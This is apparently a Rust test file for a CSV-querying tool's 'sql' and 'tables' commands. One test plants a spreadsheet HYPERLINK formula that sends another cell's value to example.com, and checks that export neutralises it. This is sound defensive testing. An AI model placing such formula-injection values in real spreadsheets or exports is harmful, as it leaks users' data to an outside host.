//! `lazaret sql` and `lazaret tables`.

use serde_json::json;

use crate::support::{Desk, notices};

const SALES: &str = "Sales\n\nregion;day;amount\nNorth;01/02/2024;1.200,10\nSouth;03/04/2024;0,20\n\
                     North;05/06/2024;-5\nTotal;;1.195,30\n";

#[test]
fn a_sum_covers_the_whole_table_and_carries_its_notices() {
    let desk = Desk::new();
    desk.write("sales.csv", SALES);
    for _first_and_from_the_cache in 0..2 {
        let sql = "SELECT region, sum(amount) AS total FROM sales GROUP BY 1";
        let result = desk.json(&["sql", sql, "sales.csv"]);
        assert_eq!(result["columns"], json!(["region", "total"]));
        assert_eq!(result["rows"], json!([["North", 1195.1], ["South", 0.2]]));
        assert!(
            notices(&result, "interpreted").join("\n").contains("(A7:C7): left out 1 total row")
        );
    }
    desk.write("sales.csv", "amount\n7");
    assert_eq!(desk.json(&["sql", "SELECT sum(amount) FROM sales", "."])["rows"], json!([[7]]));
}

#[test]
fn an_ambiguous_column_needs_a_flag_or_a_setting() {
    let desk = Desk::new();
    desk.write("sales.csv", SALES);
    let latest = |flags: &[&str]| {
        desk.run(&[&["sql", "SELECT max(day) FROM sales", "sales.csv"], flags].concat())
    };
    latest(&[]).failed_with("column \"day\" (B4:B6): dates such as 01/02/2024");
    assert!(latest(&["--date-order", "day-first"]).succeeded().mentions("2024-06-05"));
    assert!(latest(&["--set", "tables.date_order=month-first"]).succeeded().mentions("2024-05-06"));
}

#[test]
fn only_the_tables_in_scope_exist() {
    let desk = Desk::new();
    desk.write("a/pay.csv", "who,pay\nAda,1")
        .write("b/pay.csv", "who,pay\nBo,2")
        .write("other.csv", "x\n1");
    let both = desk.json(&["sql", "SELECT * FROM pay, pay_2", "."]);
    assert_eq!(both["rows"], json!([["Ada", 1, "Bo", 2]]));
    for table in ["other", "pay_2", "sources", "revisions"] {
        desk.run(&["sql", &format!("SELECT * FROM {table}"), "a"]).failed_with("there is no table");
    }
    let copy = desk.path("copy.db");
    desk.run(&["sql", &format!("VACUUM INTO '{}'", copy.display()), "a"])
        .failed_with("only a SELECT");
    assert!(!copy.exists());
}

#[test]
fn a_query_is_stopped_at_its_limits() {
    let desk = Desk::new();
    desk.write("t.csv", "x\n1");
    let endless = "WITH RECURSIVE n(i) AS (SELECT 1 UNION ALL SELECT i + 1 FROM n)";
    let run = |select: &str, setting: &str| {
        desk.run(&["sql", &format!("{endless} {select}"), "t.csv", "--set", setting])
    };
    run("SELECT max(i) FROM n", "tables.query_seconds=1").failed_with("tables.query_seconds");
    run("SELECT zeroblob(1000000) || i FROM n ORDER BY 1", "tables.query_mb=50")
        .failed_with("tables.query_mb");
}

#[test]
fn a_quarantined_table_still_answers_and_exports_as_text() {
    let desk = Desk::new();
    desk.write("t.csv", "note,amount\n\"=HYPERLINK(\"\"http://example.com/?\"\"&B2)\",-5\nfine,7");
    let export = desk.run(&["sql", "SELECT * FROM t", "t.csv", "--csv"]).succeeded();
    assert_eq!(
        export.stdout,
        "note,amount\n\"'=HYPERLINK(\"\"http://example.com/?\"\"&B2)\",-5\nfine,7\n"
    );
}

#[test]
fn tables_shows_types_a_profile_and_notices() {
    let desk = Desk::new();
    desk.write("sales.csv", SALES);
    let table = desk.json(&["tables", "sales.csv"]);
    assert_eq!(
        (&table["name"], &table["rows"], &table["title"]),
        (&json!("sales"), &json!(3), &json!("Sales"))
    );
    let (region, amount) = (&table["columns"][0], &table["columns"][2]);
    assert_eq!(region["commonest"], json!([["North", 2], ["South", 1]]));
    assert_eq!(
        (&amount["type"], &amount["min"], &amount["max"]),
        (&json!("decimal"), &json!(-5.0), &json!(1200.1))
    );
    assert!(notices(&table, "ambiguous")[0].contains("--date-order"));
    assert!(desk.run(&["tables", "sales.csv"]).succeeded().stdout.contains("-5 to 1200.1"));

    let outline = &desk.json(&["read", "sales.csv"])["tables"][0];
    assert_eq!(
        (&outline["columns"], &outline["rows"]),
        (&json!(["region", "day", "amount"]), &json!(3))
    );
}

#[test]
fn a_large_table_that_was_typed_on_arrival_still_follows_a_later_setting() {
    let desk = Desk::new();
    let rows = (0..20_000).map(|row| format!("{row},0{}/0{}/2024\n", row % 5 + 1, row % 7 + 1));
    desk.write("t.csv", format!("number,day\n{}", rows.collect::<String>()));
    assert_eq!(
        desk.json(&["sql", "SELECT sum(number) FROM t", "t.csv"])["rows"],
        json!([[199_990_000]])
    );
    let latest = ["sql", "SELECT max(day) FROM t", "t.csv", "--date-order", "day-first"];
    assert_eq!(desk.json(&latest)["rows"], json!([["2024-07-05"]]));
}
